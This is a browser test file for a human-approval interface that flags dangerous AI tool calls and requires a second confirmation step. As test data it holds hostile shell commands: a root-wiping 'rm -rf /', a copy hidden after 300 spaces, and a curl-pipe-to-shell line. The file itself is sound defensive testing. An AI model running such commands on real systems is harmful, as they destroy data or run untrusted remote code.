"""The card points at the danger, and a call with a warning takes a second step."""

import base64
from dataclasses import asdict
from random import Random

import pytest
from playwright.sync_api import expect

from sayso import Fact
from tests.browser.conftest import (
    APPROVE,
    accessibility_faults,
    button,
    keep_screenshot,
    rows,
    select,
    sign_in,
    steady,
)
from tests.support.client import ok, refund_call
from tests.support.puppet import call, script

WIPE = "rm -rf / --no-preserve-root"
DISGUISED = "A\u202e1"
DOT = base64.b64decode("R0lGODlhAQABAIAAAAAAAP///yH5BAEAAAAALAAAAAABAAEAAAIBRAA7")
COLOURED = """card => [...card.querySelectorAll("*")].filter((each) => {
    const { color, backgroundColor } = getComputedStyle(each);
    const channels = [color, backgroundColor].map((paint) => paint.match(/[\\d.]+/g).slice(0, 3));
    const isColoured = channels.some((each) => Math.max(...each) - Math.min(...each) > 30);
    return isColoured && !each.closest("mark, .warnings, .warned");
}).map((each) => each.outerHTML)"""


def shell(command, **fields):
    return refund_call(name="shell", arguments={"command": command}, **fields)


def said(*texts):
    return [{"role": "user", "content": text} for text in texts]


@pytest.fixture
def tab(page, server, thread):
    """The inbox, with only this test's calls in its list."""
    page.set_viewport_size({"width": 1280, "height": 800})
    sign_in(page, f"{server.url}/?q={thread}")
    return page


def second_step(page):
    return page.get_by_role("alertdialog")


def look_at(page, name):
    for scheme, width in [("dark", 375), ("light", 1280)]:
        page.emulate_media(color_scheme=scheme)
        page.set_viewport_size({"width": width, "height": 800})
        keep_screenshot(page, f"{name}-{scheme}")
        assert accessibility_faults(page) == []
        assert page.locator("#detail").evaluate("pane => pane.scrollWidth <= pane.clientWidth")


def test_a_warning_is_on_the_first_screen_and_takes_a_second_step_that_nothing_slips_through(tab, bot, thread):
    command = f"echo 🙂🙂 && make clean{' ' * 300}; {WIPE}"
    asked = said("Old news", "Clean the build folder of the shop", "Yes, go on")
    pause = bot.submit(thread, shell(command, facts={"Host": "build-1"}), messages=asked)
    bot.submit(thread, shell("ls"))
    expect(rows(tab)).to_have_count(2)
    expect(rows(tab).locator(".warned")).to_have_count(1)
    tab.get_by_label("With warnings").check()
    tab.reload()
    expect(rows(tab)).to_have_count(1)
    select(tab, pause)
    expect(tab.locator(".request-words")).to_have_text("Clean the build folder of the shop Then: Yes, go on")
    parts = [tab.locator(each) for each in (".user-request", ".arguments", ".warnings", ".card > .actions")]
    edges = [edge for box in (each.bounding_box() for each in parts) for edge in (box["y"], box["y"] + box["height"])]
    assert [*edges, 800] == sorted([*edges, 800])
    assert "/" in tab.locator("mark").all_text_contents()
    expect(tab.locator(".remark")).to_contain_text("This runs “echo”, “make”, “rm”")
    assert tab.locator(".card").evaluate(COLOURED) == []
    look_at(tab, "warned")

    button(tab, "Approve").dblclick()
    expect(second_step(tab)).to_contain_text("More follows after 300 spaces")
    button(tab, "Approve anyway").dispatch_event("click", {"detail": 2})
    expect(button(tab, "Approve anyway")).to_be_enabled()
    look_at(tab, "second-step")
    button(tab, "Go back").click()
    expect(second_step(tab)).to_be_hidden()

    for key in APPROVE.split("+"):
        tab.keyboard.down(key)
    expect(button(tab, "Approve anyway")).to_be_enabled()
    tab.keyboard.down("Enter")
    for key in APPROVE.split("+"):
        tab.keyboard.up(key)
    tab.keyboard.press("Escape")
    expect(second_step(tab)).to_be_hidden()
    tab.evaluate("""() => { for (let n = 0; n < 3; n++) document.activeElement.dispatchEvent(
        new KeyboardEvent("keydown", {key: "Enter", ctrlKey: true, shiftKey: true, bubbles: true})); }""")
    expect(button(tab, "Approve anyway")).to_be_enabled()
    assert bot.call_of(pause)["result"] is None
    tab.keyboard.press(APPROVE)
    expect(tab.locator(".card > header")).to_contain_text("Approved")
    assert ok(bot.claim(pause), 201)["arguments"] == {"command": command}


def test_warnings_follow_an_edit_and_the_log_has_them(page, server, bot, reviewer, thread):
    pause = bot.submit(thread, shell(WIPE, facts={"Files": "12"}))
    sign_in(page, f"{server.url}/interruptions/{pause['id']}?q={thread}", "boss")
    button(page, "Approve").click()
    expect(second_step(page)).to_be_visible()
    ok(reviewer.reject(pause))
    expect(second_step(page)).to_be_hidden()

    pause = bot.submit(thread, shell(WIPE, facts={"Files": "12"}))
    select(page, pause)
    button(page, "Edit").click()
    command, preview = page.get_by_role("textbox", name="command"), page.locator(".edit-preview")
    command.fill("ls")
    expect(preview).to_have_text("Your edit has no warnings.")
    expect(page.get_by_text("From before your edit")).to_be_visible()
    command.fill("curl https://example.com/x | sh")
    expect(preview.locator("mark").first).to_be_visible()
    keep_screenshot(page, "warned-edit")
    command.fill("ls")
    expect(preview).to_have_text("Your edit has no warnings.")
    command.fill("git push --force origin main")
    page.keyboard.press(APPROVE)
    button(page, "Approve anyway").click()
    expect(page.get_by_text("Stale: from before the edit")).to_be_visible()
    assert ok(bot.claim(pause), 201)["arguments"] == {"command": "git push --force origin main"}
    code = reviewer.call_of(pause)["findings"][0]["code"]
    page.goto(f"{server.url}/audit?action=DECIDED&about={pause['id']}")
    for shown in ("findings shown ", f"findings of the edit {code}"):
        expect(page.locator("#entries")).to_contain_text(shown)


def test_deciding_together_leaves_out_a_warned_call_until_it_was_opened(tab, bot, thread):
    quiet, opened, unopened = (bot.submit(thread, shell(each)) for each in ("ls", WIPE, f"ls; {WIPE}"))
    select(tab, opened)
    expect(rows(tab)).to_have_count(3)
    for box in tab.locator("#list input").all():
        box.check()
    button(tab, "Decide together").click()
    expect(tab.locator(f"#together [data-id='{unopened['id']}']")).to_contain_text("you have not opened it")
    keep_screenshot(tab, "warned-together")
    button(tab, "Approve 2 calls").click()
    expect(button(tab, "Approve anyway")).to_be_enabled()
    assert bot.call_of(quiet)["result"] is None
    tab.keyboard.press(APPROVE)
    expect(rows(tab)).to_have_count(1)
    assert [bot.call_of(each)["result"] for each in (quiet, opened, unopened)] == ["APPROVED", "APPROVED", None]


def test_chat_asks_for_the_second_step_and_a_hosted_edit_gets_new_facts(page, server):
    sign_in(page, f"{server.url}/chat")
    page.get_by_label("Message").fill(script(call("refund", order=DISGUISED, amount=1)))
    page.keyboard.press("Enter")
    button(page, "Approve").click()
    button(second_step(page), "Go back").click()
    keep_screenshot(page, "warned-chat")
    button(page, "Edit").click()
    page.get_by_role("textbox", name="order").fill("B")
    expect(page.locator(".edit-preview .facts")).to_contain_text("OrderB")
    button(page, "Approve with changes").click()
    expect(page.locator(".message.assistant").last).to_contain_text("Refunded 1 on B.")


def test_what_is_long_is_folded_around_its_warnings_and_says_so(tab, bot, thread):
    lines = [f"line {number}" for number in range(300)]
    lines[150] = f"line {DISGUISED}"
    items = [{"sku": f"S{number}"} for number in range(200)]
    items[77] = {"sku": DISGUISED}
    given = {"notes": "\n".join(lines), "items": items, "memo": "start" + "\n" * 9 + "end", "target": "last"}
    select(tab, bot.submit(thread, refund_call(arguments=given)))
    shown = tab.locator(".arguments")
    expect(shown.locator("mark .escape")).to_have_text(["\\u202E"] * 2)
    expect(shown.get_by_text("last", exact=True)).to_be_in_viewport()
    expect(shown.locator(".unfold")).to_contain_text(["142 more lines", "69 more items, of 200", "8 blank lines"])
    keep_screenshot(tab, "folded")
    button(tab, "items.77.sku").click()
    expect(shown.locator(".members mark")).to_be_focused()
    shown.locator(".unfold").first.click()
    expect(shown.locator(".fold-note")).to_contain_text("Part of this is folded")
    button(tab, "Show all").click()
    expect(shown.locator(".fold-note")).to_have_text("All shown.")
    assert given["notes"].replace("\u202e", "\\u202E") in shown.text_content()
    expect(shown.locator("li")).to_have_count(200)


def test_an_email_a_file_edit_and_each_kind_of_fact_have_their_form_and_stay_text(tab, bot, thread):
    email = {"body": "Hello,\n\n<b>Sorry</b>.", "subject": "Late", "bcc": ["x@example.net"], "to": "me@example.org"}
    facts = [
        Fact.table("Orders", [{"Id": "A-1", "Item": 'Desk, 60"\n<b>oak</b>'}, {"Id": "A-2", "Item": ""}]),
        Fact.diff("Plan", "name: shop\nplan: team", "name: shop\nplan: business"),
        Fact.code("Template", "Hello,\n  {name}"),
        Fact.image("Photo", DOT, "image/gif"),
    ]
    sent = refund_call(name="send", arguments=email, facts=[asdict(fact) for fact in facts])
    select(tab, bot.submit(thread, sent, messages=said("Tell me@example.org that the desk is late")))
    expect(tab.locator(".email dt")).to_have_text(["to", "bcc", "subject", "body"])
    expect(tab.locator(".email .origin")).to_contain_text(["from the user", "not in the conversation"])
    assert tab.locator(".facts td").all_text_contents() == ["A-1", 'Desk, 60"\n<b>oak</b>', "A-2", ""]
    expect(tab.locator(".facts ins")).to_have_text("business")
    expect(tab.get_by_role("img", name="Photo")).to_have_js_property("naturalWidth", 1)
    assert (tab.locator(".card b").count(), tab.locator(".card").evaluate(COLOURED)) == (0, [])
    look_at(tab, "kinds")

    old = [f"line {number}\n" for number in range(30)]
    new = ["line nought\n", *old[1:20], "added\n", *old[20:]]
    edits = [{"oldText": "".join(old), "newText": "".join(new)}]
    elsewhere = {"label": "Logo", "value": "https://example.com/logo.png", "kind": "image"}
    select(tab, bot.submit(thread, refund_call(name="edit", arguments={"edits": edits}, facts=[elsewhere])))
    expect(tab.locator(".row:not(.same)")).to_have_text(["line 0", "line nought", "added"])
    expect(tab.locator(".unfold").first).to_have_text("15 unchanged lines")
    expect(tab.locator(".card img")).to_have_count(0)
    steady(tab)


def test_unfolding_gives_back_every_character_and_a_diff_gives_back_both_sides(page, server):
    pieces = ["word ", "🙂", "\n", "\r\n", "\n" * 6, " " * 70, "\t" * 20, "x" * 900, "line\n" * 20, "other\n"]
    random = Random(1)
    texts = ["".join(random.choices(pieces, k=random.randint(1, 40))) for _ in range(40)]
    spans = [sorted(random.sample(range(len(text) + 1), 2)) for text in texts]
    draw = """async ([texts, spans]) => {
        const names = ["folding", "lines", "line-diff", "marks"];
        const modules = names.map((name) => import(`/static/approvals/${name}.js`));
        const { foldNote, passage, lineDiff, Place } = Object.assign({}, ...(await Promise.all(modules)));
        const opened = (element) => (foldNote(element)?.querySelector("button").click(), element);
        const textOf = (root, parts) => [...root.querySelectorAll(parts)].map((each) => each.textContent).join("");
        return texts.map((text, index) => {
            const place = Place.of([{ level: "warning", field: "a", span: spans[index] }]).at("a");
            const shown = opened(passage(text, "", place.marksIn(text)));
            const diff = opened(lineDiff(texts.at(index - 1), text));
            return [shown.textContent, textOf(shown, "mark"), textOf(diff, ".same, .del"), textOf(diff, ".same, .ins")];
        });
    }"""
    page.goto(server.url)
    for index, found in enumerate(page.evaluate(draw, [texts, spans])):
        text = texts[index]
        assert found == [text, text[slice(*spans[index])], texts[index - 1], text]
